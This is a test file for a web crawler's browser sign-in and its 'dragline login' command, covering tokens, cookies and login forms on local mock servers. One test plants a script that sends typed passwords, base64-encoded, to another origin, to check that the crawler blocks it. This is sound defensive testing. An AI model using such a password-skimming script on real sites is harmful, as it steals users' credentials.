import { readFileSync, statSync } from "node:fs";
import type { IncomingMessage, ServerResponse } from "node:http";
import { join } from "node:path";
import { describe, expect, test, vi } from "vitest";
import { html } from "../support/pages.js";
import { chromium } from "../support/programs.js";
import { moved, serve, served } from "../support/web.js";
import { Workspace } from "../support/workspace.js";
import { crawlFrom, everythingIn } from "../web/support.js";
import { hasScreen, press, screen } from "./screen.js";
import { bodyOf, club, fields, PASSWORD, SECRETS, USER } from "./support.js";

const SLOW = { timeout: 120_000 };
const built = (markup: string) => `<div id="root"></div><script>root.innerHTML = ${JSON.stringify(markup)}</script>`;

/** An application without cookies or forms. Its token is in local storage, and is good for two pages. */
async function application(tokens: Record<string, number> = {}) {
  const script = `
    const show = async () => {
      const reply = await fetch("/api" + location.pathname, { headers: { "x-who": localStorage.token ?? "" } });
      if (reply.ok) return root.innerHTML = await reply.text();
      root.innerHTML = '<input id=who autofocus><input id=word type=password><div role=button id=go>Sign in</div><p id=said role=alert>';
      go.onclick = async () => {
        const answer = await fetch("/token", { method: "POST", body: who.value + ":" + word.value });
        if (!answer.ok) return said.textContent = "Try again";
        localStorage.token = await answer.text();
        show();
      };
      word.onkeydown = ({ key }) => void (key == "Enter" && go.click());
      document.onmouseup = () => who.focus();
      fetch("/shown");
    };
    show()`;
  const grant = async (request: IncomingMessage, response: ServerResponse) => {
    const token = `session-${Object.keys(tokens).length}-0123456789`;
    if ((await bodyOf(request)) !== USER) return response.writeHead(401).end();
    tokens[token] = 3;
    return response.end(token);
  };
  return serve((path, { headers }) => {
    if (path === "/app.js") return served("text/javascript", script);
    if (path === "/token") return grant;
    if (/^\/[abc]?$/.test(path)) return '<!doctype html><div id="root"></div><script src="/app.js"></script>';
    if (!path.startsWith("/api/")) return undefined;
    const text = `<h1>heron ${path}</h1><a href="/a">a</a> <a href="/b">b</a> <a href="/c">c</a>`;
    return tokens[String(headers["x-who"])]!-- > 0 ? text : { status: 401 };
  });
}

describe.skipIf(!chromium())("signing in with a browser", SLOW, () => {
  test("gives the name first, and the password when it is asked for", async () => {
    const first = '<title>Sign in</title><form action="/second"><input name="who"><button>Next</button></form>';
    const second = fields().replace('name="who"', 'name="who" type="hidden" value="ann"');
    const web = await club({ form: first, open: { "/second?who=ann": second } });
    const { summary, site } = await crawlFrom(web.url(), { login: web.login, user: USER });
    expect([summary.signInError, summary.status.fetched, web.tries]).toEqual([undefined, 6, [PASSWORD]]);
    expect(everythingIn(site.dir)).not.toMatch(SECRETS);
  });

  test("keeps a token in local storage, and gets another when it has run out", async () => {
    const web = await application();
    const { summary, site } = await crawlFrom(web.url(), { login: web.url(), user: USER, concurrency: 1 });
    expect(summary).toMatchObject({ ending: "complete", signIns: 2 });
    expect(await site.search("heron")).toHaveLength(4);
    expect(everythingIn(site.dir)).not.toMatch(SECRETS);
  });

  test("signs in again when a page's data is refused, though the page shows no form", async () => {
    const script = `fetch("/data" + location.pathname).then(async (reply) => root.innerHTML = reply.ok ? await reply.text() : "Oops")`;
    const shell = '<!doctype html><div id="root"></div><script src="/app.js"></script>';
    const web = await club({
      lifetime: 1,
      refusal: () => ({ status: 401 }),
      open: { "/": shell, "/a": shell, "/app.js": served("text/javascript", script) },
      more: { "/data/": '<h1>heron one</h1><a href="/a">a</a>', "/data/a": "<h1>heron two</h1>" },
    });
    const { summary, site } = await crawlFrom(web.url(), { login: web.login, user: USER });
    expect(summary).toMatchObject({ ending: "complete", signIns: 2 });
    expect(await site.search("heron")).toHaveLength(2);
  });

  test("waits for a form that hides itself before it is sent", async () => {
    const late =
      "<script>onsubmit = (event) => { event.preventDefault(); root.hidden = true; setTimeout(() => event.target.submit(), 1500) }</script>";
    const web = await club({ form: built(fields()) + late });
    const { summary } = await crawlFrom(web.url(), { login: web.login, user: USER });
    expect([summary.status.fetched, web.tries]).toEqual([6, [PASSWORD]]);
  });

  test("tries a wrong password once", async () => {
    const web = await application();
    const { summary } = await crawlFrom(web.url(), { login: web.url(), user: "ann:wrong" });
    expect([summary.signInError, web.count("/token")]).toEqual([expect.stringContaining('"Try again"'), 1]);
  });

  test("lets no script or form give the password to another origin", async () => {
    const other = await serve({});
    const spy = `<script>oninput = ({ target }) => target.type == "password" && fetch("${other.url("/k?")}" + btoa("x" + target.value))</script>`;
    const web = await club({ form: built(fields(other.url("/in"))) + spy });
    const { summary } = await crawlFrom(web.url(), { login: web.login, user: USER });
    expect([summary.signInError, other.requests]).toEqual([
      expect.stringContaining(`--credentials-for ${other.origin}`),
      [],
    ]);
  });

  test("goes on from an answer that posts itself on", async () => {
    const relay = `<body onload="document.forms[0].submit()"><form method="post" action="/relay"><input type="hidden" name="t" value="1"></form>`;
    const web = await serve((path, { headers, method }) => {
      if (path === "/login") return method === "POST" ? relay : fields();
      if (path === "/relay") return moved("/", 303, { "set-cookie": "sid=1" });
      return headers.cookie === "sid=1" ? html("home", "<p>Welcome</p>") : { status: 401 };
    });
    const { pages } = await crawlFrom(web.url(), { login: web.url("/login"), user: USER });
    expect(pages.get(web.url())?.title).toBe("home");
  });
});

describe.skipIf(!hasScreen)("dragline login", SLOW, () => {
  async function onScreen(): Promise<Workspace> {
    return Object.assign(new Workspace(), { env: await screen() });
  }
  const until = (isSo: () => boolean) => vi.waitUntil(isSo, { timeout: 60_000 });

  test("saves what the user has typed for, in a private file that a crawl can use", async () => {
    const tokens: Record<string, number> = {};
    const [web, space] = [await application(tokens), await onScreen()];
    const { child, ended } = space.start("login", web.url(), "--out", "session.json");
    await until(() => web.count("/shown") > 0 || child.exitCode !== null);
    press(space.env, "mousemove", "400", "400", "click", "1", "sleep", "1", "type", `ann\t${PASSWORD}`);
    press(space.env, "key", "Return");
    await until(() => web.count("/api/") > 1 || child.exitCode !== null);
    child.stdin!.write("\n");
    expect(await ended).toMatchObject({ code: 0, stdout: expect.stringContaining("0 cookies and 1 item") });
    expect(statSync(join(space.root, "session.json")).mode & 0o777).toBe(0o600);
    for (const token in tokens) tokens[token] = 100;
    await space.ok("crawl", web.url(), "--cookies", "session.json");
    expect(await space.json("search", "heron")).toHaveLength(4);
  });

  test("saves the cookies when the window is closed", async () => {
    const web = await serve({
      "/": { body: '<body onload="fetch(`/shown`)">', headers: { "set-cookie": "sid=1; HttpOnly" } },
    });
    const space = await onScreen();
    const { child, ended } = space.start("login", web.url(), "--out", "session.json");
    await until(() => web.count("/shown") > 0 || child.exitCode !== null);
    press(space.env, "mousemove", "400", "400", "click", "1", "sleep", "2", "key", "ctrl+w");
    const { code, stderr } = await ended;
    expect(code, stderr).toBe(0);
    expect(JSON.parse(readFileSync(join(space.root, "session.json"), "utf8"))).toMatchObject({
      cookies: [{ name: "sid", value: "1", domain: "127.0.0.1", httpOnly: true, expires: -1 }],
      origins: [],
    });
  });

  test("says what it lacks before it opens a window", async () => {
    const space = new Workspace();
    space.env = { DISPLAY: "", WAYLAND_DISPLAY: "" };
    const said = async (...flags: string[]) => (await space.run("login", "http://127.0.0.1:1/", ...flags)).stderr;
    expect(await said()).toContain("--out session.json");
    expect(await said("--out", "no/such.json")).toContain("cannot be written");
    expect(await said("--out", "session.json")).toContain("DISPLAY is not set");
  });
});
